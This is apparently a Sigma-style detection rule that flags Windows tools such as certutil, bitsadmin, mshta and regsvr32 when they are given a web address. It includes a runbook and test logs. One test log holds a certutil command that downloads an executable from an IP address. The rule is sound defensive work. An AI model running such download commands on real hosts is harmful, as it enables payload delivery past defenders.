title: System tool used to download
id: 8a12c3cd-73c8-51a4-b8b9-5fa6055c98ef
name: windows-system-tool-downloads
description: >-
  certutil, bitsadmin, mshta or regsvr32 was given a web address. Intruders use them because they
  are on every host and signed.
runbook: >-
  Block the address, and find the file that was written and whether it ran. The parent process shows
  what asked for it.
author: GuardianX
logsource: { product: windows, category: process_creation }
detection:
  address:
    CommandLine|contains: ['http://', 'https://']
  tool_certutil:
    Image|endswith: '\certutil.exe'
    CommandLine|windash|contains: -urlcache
  tool_other:
    Image|endswith: ['\bitsadmin.exe', '\mshta.exe', '\regsvr32.exe']
  condition: address and 1 of tool_*
falsepositives:
  - An old deployment script.
level: high
tags: [windows, attack.command-and-control, attack.t1105]
tests:
  - name: certutil fetches a program
    fires: true
    logs:
      - '{"winlog":{"event_id":1,"channel":"Microsoft-Windows-Sysmon/Operational","computer_name":"desk-7","event_data":{"Image":"C:\\Windows\\System32\\certutil.exe","CommandLine":"certutil /urlcache /f http://192.0.2.9/a.exe a.exe","ParentImage":"C:\\Windows\\explorer.exe"}}}'
  - name: certutil checks a revocation list
    fires: false
    logs:
      - '{"winlog":{"event_id":1,"channel":"Microsoft-Windows-Sysmon/Operational","computer_name":"desk-7","event_data":{"Image":"C:\\Windows\\System32\\certutil.exe","CommandLine":"certutil -url http://pki.example/ca.crl","ParentImage":"C:\\Windows\\explorer.exe"}}}'
